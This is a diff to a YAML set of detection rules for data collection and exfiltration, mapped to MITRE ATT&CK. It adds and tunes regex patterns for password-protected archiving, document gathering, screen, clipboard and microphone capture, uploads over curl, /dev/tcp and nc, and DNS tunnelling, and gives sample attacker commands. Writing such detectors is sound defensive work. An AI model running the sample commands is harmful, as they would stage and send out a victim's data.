@@ -4,7 +4,7 @@ indicators:
   - name: archive_with_password
     says: packed files into an archive with a password
     attack: T1560.001
-    grade: strong
+    grade: medium
     example: 7z a -psecret out.7z C:\data
     when:
       - command: '\b(win)?rar a .*-hp|\bzip\b.* --password'
@@ -17,22 +17,25 @@ indicators:
     grade: medium
     example: powershell Compress-Archive C:\data C:\Users\Public\a.zip
     when:
-      - command: ['compress-archive|\b(7z[ar]?|(win)?rar) a |\bmakecab\b|\btar -?\w*c\w*f|\bzip -r|createfromdirectory', '/(te?mp|public|programdata|shm)/|%te?mp%|env:(te?mp|userprofile)|%userprofile%']
+      - command: ['compress-archive|\b(7z[ar]?|(win)?rar) a |\bmakecab\b|\btar -?\w*c\w*f|\bzip -r|createfromdirectory', '/(te?mp|public|programdata)/|%te?mp%|env:(te?mp|userprofile)|%userprofile%']
         unless_command: 'cbspersist'
+        unless_image: '^/'
+      - command: '\b(tar -?\w*c\w*f|zip( -\w+)*) /(dev/shm/|(var/)?tmp/(\S*/)?\.\w|(var/)?tmp/\S+ .*/(etc|home|root)(/?( |$)|/\S*\.ssh))'
   - name: documents_gathered
     says: searched for documents by type
     attack: T1119
     grade: medium
     example: cmd /c for /R C:\ %f in (*.docx) do copy %f C:\a
     when:
-      - command: ['\bfor /r|\bdir .*/s\b|-recurse|\bfind /|\b(xcopy|robocopy)\b|\bfindstr\b', '[* ]\.(docx?|xlsx?|pdf|pst)\b']
+      - command: ['\bfor /r|\bdir .*/s\b|-recurse|\b(xcopy|robocopy)\b|\bfindstr\b', '[* ]\.(docx?|xlsx?|pdf|pst|ost)\b']
+      - command: '\bfind /.*\*\.(docx?|xlsx?|pdf)\b.*(-exec|xargs) (cp|tar|zip|scp|curl)\b'
   - name: screen_or_clipboard_captured
     says: captured the screen, the clipboard or the microphone
     attack: T1113
     grade: medium
     example: powershell Get-Clipboard
     when:
-      - command: 'copyfromscreen|\bpsr\b.*/start|get-clipboard|clipboard\]::get|\| ?clip\b|\bxclip .*-o|\bxwd -root|\bimport -window root|soundrecorder /file|windowsaudiodevice|\barecord\b'
+      - command: 'copyfromscreen|\bpsr\b.*/start|get-clipboard|clipboard\]::get|\| ?clip\b|\bxclip .*-o|\bxwd -root|\bimport -window root|soundrecorder /file|windowsaudiodevice|consentstore/(webcam|microphone)|\bffmpeg\b.*-f (gdigrab|dshow|x11grab)|\barecord\b'
   - name: mailbox_exported
     says: exported a mailbox
     attack: T1114
@@ -47,7 +50,7 @@ indicators:
     example: curl -T a.zip https://example.test/
     when:
       - {command: '\bcurl\b', raw: ' (-T|--upload-file) | (-F|--form|-d|--data\S*) \S*@'}
-      - command: '\bwget\b.*--post-file|\.upload(file|data|string)\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b.*(-infile|-method (post|put))|send-mailmessage|\bftp -s:|\bpscp\b|\bbitsadmin\b.*/upload|\btar .*\| ?(ssh|nc|curl)\b'
+      - command: '\bwget\b.*--post-file|\.upload(file|data|string)\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b.*(-infile|-method (post|put))|send-mailmessage|\bftp -s:|\bpscp\b|\bbitsadmin\b.*/upload|\btar .*\| ?(ssh|nc|curl)\b|> ?/dev/(tcp|udp)/|\bping\b.* -p [0-9a-f]{8}|networkinformation\.ping\b.*\.send\('
   - name: cloud_copy
     says: copied data to cloud storage
     attack: T1567.002
@@ -61,4 +64,4 @@ indicators:
     grade: medium
     example: nslookup -q=txt a.example.test
     when:
-      - command: '\bnslookup\b.*-(q|type|querytype)=txt|resolve-dnsname.*\btxt\b|\b(xxd|base64|base32)\b.*\b(dig|nslookup)\b'
+      - command: '\bnslookup\b.*-(q|type|querytype)=txt|resolve-dnsname.*\btxt\b|\b(xxd|base64|base32)\b.*\b(dig|nslookup)\b|\b(dig|nslookup|host|getent a?hosts)\b.* [a-z0-9]{32,}\.\w+\.\w|dns-query\?name=|/resolve\?name='
